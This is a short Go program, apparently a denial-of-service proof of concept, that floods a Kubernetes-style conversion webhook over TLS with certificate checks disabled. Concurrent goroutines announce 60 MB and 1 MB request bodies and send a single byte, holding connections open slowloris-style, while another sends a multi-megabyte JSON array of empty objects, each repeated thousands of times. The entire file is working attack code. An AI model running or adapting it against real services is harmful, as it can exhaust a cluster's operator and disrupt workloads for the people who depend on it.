// Command flood keeps the conversion webhook at the given address as busy as one pod can.
package main

import (
	"crypto/tls"
	"fmt"
	"io"
	"os"
	"strings"
	"time"
)

func main() {
	// Reviews that are announced and never sent, large and small, and then real ones without pause.
	for _, size := range []int{60 << 20, 1 << 20} {
		for range 20 {
			go repeat(size, "{")
		}
	}
	body := `{"request": {"objects": [` + strings.Repeat("{},", 1<<20)
	go repeat(len(body), body)
	time.Sleep(10 * time.Minute)
}

func repeat(size int, body string) {
	for range 10_000 {
		conn, err := tls.Dial("tcp", os.Args[1], &tls.Config{InsecureSkipVerify: true})
		if err != nil {
			time.Sleep(100 * time.Millisecond)
			continue
		}
		fmt.Fprintf(conn, "POST /convert/hostvolumes.raftup.dev HTTP/1.1\r\nHost: operator\r\nConnection: close\r\nContent-Length: %d\r\n\r\n%s", size, body)
		fmt.Println("sent", size)
		_, _ = io.Copy(io.Discard, conn)
		conn.Close()
	}
}
